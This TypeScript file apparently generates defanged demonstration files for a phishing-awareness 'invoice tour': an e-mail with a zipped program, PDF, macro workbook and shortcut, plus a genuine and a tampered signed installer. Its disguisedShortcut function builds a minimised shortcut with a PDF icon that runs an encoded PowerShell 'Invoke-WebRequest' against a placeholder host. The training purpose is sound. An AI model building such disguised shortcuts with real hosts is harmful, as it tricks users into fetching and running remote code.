// The invoice tour's files. They show real tricks, but do nothing, and no address in them can exist.
import { zipSync } from 'fflate';
import { buildPdf, macroWorkbook } from './documents.ts';
import installerSigning from './installer-signing.json' with { type: 'json' };
import { unsignedInstaller, ZIP_TIME } from './installer.ts';
import {
  ARCHIVED,
  FILE_NAMES,
  MAIL,
  SUPPLIER,
  UPDATE_HOSTS,
  type InvoiceFile,
} from './invoice-story.ts';
import { buildMail } from './mail.ts';
import { ordinaryProgram } from './programs.ts';
import { withSignature } from './recorded-signature.ts';
import { buildShortcut, encodedCommand } from './shortcuts.ts';

/** It asks for a page that cannot exist, and would run nothing even if it got one. */
function disguisedShortcut(): Uint8Array {
  return buildShortcut({
    target: 'powershell.exe',
    arguments: `-enc ${encodedCommand('Invoke-WebRequest https://stranger.invalid/next')}`,
    icon: 'Reminder.pdf',
    isMinimised: true,
  });
}

/** The e-mail, and each file in it. */
export function buildMailedFiles(): Record<
  Exclude<InvoiceFile, keyof typeof UPDATE_HOSTS>,
  Uint8Array
> {
  const inside = {
    program: ordinaryProgram(SUPPLIER),
    shortcut: disguisedShortcut(),
    pdf: buildPdf(),
    workbook: macroWorkbook(),
  };
  const archive = zipSync(Object.fromEntries(ARCHIVED.map((id) => [FILE_NAMES[id], inside[id]])), {
    mtime: ZIP_TIME,
  });
  const attachments = { [FILE_NAMES.archive]: archive };
  return { ...inside, archive, mail: buildMail({ ...MAIL, bodyType: 'text/plain', attachments }) };
}

export function buildInvoiceFiles(): Record<InvoiceFile, Uint8Array> {
  const [installer, tampered] = [UPDATE_HOSTS.installer, UPDATE_HOSTS.tampered].map((host) =>
    withSignature(unsignedInstaller(host), installerSigning),
  );
  return { ...buildMailedFiles(), installer, tampered };
}
